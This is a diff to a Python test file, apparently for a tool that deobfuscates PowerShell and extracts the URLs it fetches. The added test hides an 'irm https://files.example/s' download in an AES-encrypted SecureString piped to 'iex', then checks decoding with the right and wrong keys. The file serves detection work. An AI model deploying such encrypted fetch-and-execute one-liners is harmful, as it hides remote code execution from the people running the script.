@@ -7,6 +7,7 @@ import tracemalloc
 from random import Random
 
 import pytest
+from cryptography.hazmat.primitives.ciphers import Cipher, algorithms, modes
 
 from tests.support import program
 from whyflag.evaluation.disguises import SPELLINGS, one_liners
@@ -235,6 +236,20 @@ def test_a_secure_string_with_a_literal_key_is_opened():
     opened = "[Net.NetworkCredential]::new('', ('{}' | ConvertTo-SecureString -Key (1..{}))).Password | iex"
     assert urls(opened.format(sealed.strip(), 16)) == ["https://files.example/s"]
     assert unread(opened.format(sealed.strip(), 24)) == ["unresolved_code"]
+
+
+def test_a_wrong_key_is_never_taken_for_the_right_one():
+    key, vector, code = bytes(range(1, 17)), bytes(16), "irm https://files.example/s".encode("utf-16-le")
+    encryptor = Cipher(algorithms.AES(key), modes.CBC(vector)).encryptor()
+    data = encryptor.update(code + bytes([10]) * 10)
+    body = f"2|{base64.b64encode(vector).decode()}|{data.hex()}".encode("utf-16-le")
+    sealed = "76492d1116743f0423413b16050a5345" + base64.b64encode(body).decode()
+    opened = "[Net.NetworkCredential]::new('', ('{}' | ConvertTo-SecureString -Key ({}))).Password | iex"
+    assert urls(opened.format(sealed, "1..16")) == ["https://files.example/s"]
+    random = Random(0)
+    for _ in range(600):  # enough that some end in a byte that looks like padding
+        wrong = ",".join(map(str, random.randbytes(16)))
+        assert unread(opened.format(sealed, wrong)) == ["unresolved_code"]
 
 
 def actions(text):
